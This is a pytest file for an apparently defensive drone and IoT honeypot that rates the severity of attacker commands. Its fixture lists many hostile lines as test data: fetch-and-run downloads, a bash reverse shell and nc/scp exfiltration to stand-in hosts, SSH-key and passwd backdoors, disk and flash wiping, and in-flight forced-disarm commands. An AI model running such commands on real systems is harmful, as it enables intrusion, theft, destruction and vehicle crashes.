import pytest

from honeywing.detection.names import MAX_NAME_CHARS, name_of
from honeywing.detection.scale import Severity
from honeywing.detection.severity import caught_steps, highest_severity, teaching_steps, visit_severity
from honeywing.detection.signatures import make_signature
from honeywing.detection.steps import split_steps
from honeywing.visits.importers import read_visits
from honeywing.visits.record import Command, Credential, File, Visit
from tests.detection.families import FAMILIES
from tests.support import shared

# Text for the parsers: never run one.
LINES = {
    "info": """
        GET / HTTP/1.1
        SSH-2.0-Go
        USER anonymous
        PASV
        AT*COMWDG
        AT*CONFIG general:navdata_demo TRUE
        NAVDATA unicast
        VIDEO stream
        PARAM_REQUEST_LIST
    """,
    "low": """
        uname -a; id; ps aux; cat /proc/cpuinfo | grep name | wc -l
        ls -la /etc/shadow ~/.ssh /firmware /update/ardrone2_update.plf
        enable; system; shell; sh; /bin/busybox ECCHI
        cd /tmp; wget; crontab -l; iptables -nL; fdisk -l /dev/sda; python3 --version
        pidof program.elf; ps | grep arducopter; systemctl status mavlink-router
        echo reboot 2>/dev/null
        ver all; commander status; param show SYS_AUTOSTART; listener sensor_gps
        LIST
        RETR version.txt
        AT*REF takeoff
        AT*REF=5,290718208
        AT*PCMD left 0.5
        AT*FTRIM
        COMMAND_LONG MAV_CMD_COMPONENT_ARM_DISARM 1 0 0 0 0 0 0
    """,
    "medium": """
        cat /etc/shadow
        head -1 /home/pi/.ssh/id_rsa
        grep -ri password /etc
        cat /data/config.ini
        echo hello > /tmp/note
        sed -i s/3000/9000/ /data/config.ini
        chmod +x a
        rm -rf /tmp/*
        rm px4_notes.txt
        cp /bin/program.elf /tmp/copy
        find ~ -name '*.bak' -delete
        pkill xmrig
        unset HISTFILE
        DELE a.mp4
        sftp rm a.mp4
        AT*CONFIG control:altitude_max 9000
        PARAM_SET WPNAV_SPEED 500
    """,
    "high": r"""
        busybox wget http://192.0.2.1/a
        curl -s bad.example/a | sh
        tftp -g -r mips 192.0.2.1
        /tmp/.x telnet
        perl bot.pl
        echo -ne '\x7f\x45' >> .d
        echo ssh-rsa AAAAB3Nz me >> ~/.ssh/authorized_keys
        echo 'eve::0:0::/:/bin/sh' >> /etc/passwd
        echo root:letmein | chpasswd
        cp bot /etc/init.d/netdns
        telnetd -l /bin/sh -p 2323
        bash -i >& /dev/tcp/192.0.2.1/4444 0>&1
        nc 192.0.2.99 5555 < /tmp/v.tar
        scp /data/video/a.mp4 eve@192.0.2.1:
        iptables -F
        ifconfig ath0 down
        STOR payload
        RETR media/a.mp4
        sftp put a
        param set GF_ACTION 0
        AT*CONFIG general:vbat_min 1
        SERIAL_CONTROL 10 ver all
    """,
    "critical": """
        killall -9 program.elf
        kill -STOP `pidof program.elf`
        ps | grep arducopter | awk '{print $1}' | xargs kill
        sudo pkill -f mavproxy.py
        sudo systemctl stop ardupilot.service
        service px4 stop
        docker stop blueos-core
        kill -9 -1
        reboot -f
        echo b > /proc/sysrq-trigger
        mv /bin/program.elf /tmp
        cat evil > /bin/program.elf
        rm /usr/bin/arducopter
        cp a /update/ardrone2_update.plf
        STOR ardrone2_update.plf
        dd if=/dev/zero of=/dev/mtdblock0
        flash_eraseall /dev/mtd1
        mkfs.ext4 /dev/mmcblk0p2
        rm -rf / --no-preserve-root
        rm -rf /data/video/*
        rm /data/config.ini
        commander disarm -f
        SERIAL_CONTROL 10 commander disarm -f
        SERIAL_CONTROL 10 ekf2 stop
        SERIAL_CONTROL 10 param reset_all
        SERIAL_CONTROL 10 rm -r /fs/microsd
        AT*REF emergency
        AT*REF=5,290717952
        AT*CONFIG network:owner_mac 02:00:00:00:00:01
        COMMAND_LONG MAV_CMD_COMPONENT_ARM_DISARM 0 21196 0 0 0 0 0
    """,
}
KILL = "COMMAND_LONG MAV_CMD_COMPONENT_ARM_DISARM 0 21196 0 0 0 0 0"


def visit(*lines, protocol="telnet", armed=False, **fields):
    commands = [Command(0, line, armed=armed) for line in lines]
    return Visit(id="v", protocol=protocol, src_ip="192.0.2.1", started=0, commands=commands, **fields)


@pytest.mark.parametrize("severity", LINES)
def test_each_line_has_its_severity_and_so_have_its_steps_when_sent_back(severity):
    for line in map(str.strip, LINES[severity].strip().splitlines()):
        steps = split_steps(line, "telnet")
        assert str(highest_severity(steps)) == severity, (line, steps)
        assert [split_steps(step, "ftp") for step in steps] == [(step,) for step in steps]


@pytest.mark.parametrize(
    ("protocol", "line", "on_the_ground", "in_the_air"),
    [
        ("tello", "battery?", "info", "info"),
        ("tello", "forward 50", "low", "low"),
        ("tello", "reboot", "medium", "critical"),
        ("tello", "emergency", "critical", "critical"),
        ("tello", "wifi mine secret", "critical", "critical"),
        ("telnet", "emergency", "low", "low"),
        ("at", "AT*CONFIG control:euler_angle_max 0.5", "medium", "high"),
        ("mavlink", "PARAM_SET ATC_RAT_RLL_P 0", "medium", "high"),
    ],
)
def test_the_vehicles_state_can_raise_a_severity(protocol, line, on_the_ground, in_the_air):
    found = [str(visit_severity(visit(line, protocol=protocol, armed=armed))) for armed in (False, True)]
    assert found == [on_the_ground, in_the_air]


@pytest.mark.parametrize(
    ("fields", "severity"),
    [
        ({}, "info"),
        ({"credentials": [Credential(0, "root", "root")]}, "info"),
        ({"credentials": [Credential(0, "pi", "raspberry", accepted=True)]}, "low"),
        ({"files": [File(0, url="http://192.0.2.1/a")]}, "high"),
        ({"files": [File(0, name="ardrone2_update.plf", sha256="0" * 64)]}, "critical"),
    ],
)
def test_logins_and_files_count_toward_a_visits_severity(fields, severity):
    assert str(visit_severity(visit(**fields))) == severity


def test_in_real_logs_every_download_is_high_and_nothing_is_critical():
    for each in read_visits([shared("data/logs/cowrie-from-text.json")]):
        fetches = any("wget http" in command.text or "wget 198." in command.text for command in each.commands)
        assert Severity.HIGH * fetches <= visit_severity(each) < Severity.CRITICAL


def test_on_the_real_link_only_critical_steps_teach_unless_the_sender_was_diverted():
    lines = ("PARAM_SET FENCE_ENABLE 0", KILL)
    assert teaching_steps(visit(*lines, real_link=True)) == ("flight: forced disarm",)
    assert len(teaching_steps(visit(*lines, real_link=True, diverted=True))) == len(teaching_steps(visit(*lines))) == 2


def test_a_shield_is_told_only_of_unmuted_flight_steps_of_medium_or_above():
    caught = make_signature("mavlink", ["flight: arm", "flight: set RC3_MIN", "PARAM_SET RC1_MIN <*>", "reboot"])
    muted = make_signature("mavlink", ["flight: set RC3_MIN", "flight: turn off fence"])
    assert caught_steps([(caught, False), (muted, True)]) == {"flight: set RC3_MIN": caught.id}


@pytest.mark.parametrize(
    ("line", "name"),
    [
        (FAMILIES["gafgyt"][0], "Download by tftp/wget, run a payload"),
        (FAMILIES["key implant"][0], "Plant an SSH key"),
        (FAMILIES["survey"][0], "Survey the system"),
        ("ls; wget 192.0.2.1/a; killall program.elf", "Download by wget, kill the flight software"),
        ("/bin/busybox ECCHI", "Probe for BusyBox"),  # the last deed: a group in any pattern would shift it
        (KILL, "Forced disarm"),
        ("AT*REF takeoff; AT*REF emergency", "Emergency cut-off"),
        ("ls -la; pwd; id", "ls -la, pwd"),
        ("", "No steps"),
    ],
)
def test_a_name_tells_the_worst_that_the_steps_do(line, name):
    assert name_of(split_steps(line, "telnet")) == name


def test_a_name_is_short():
    assert len(name_of(["echo " + "word " * 100])) == MAX_NAME_CHARS
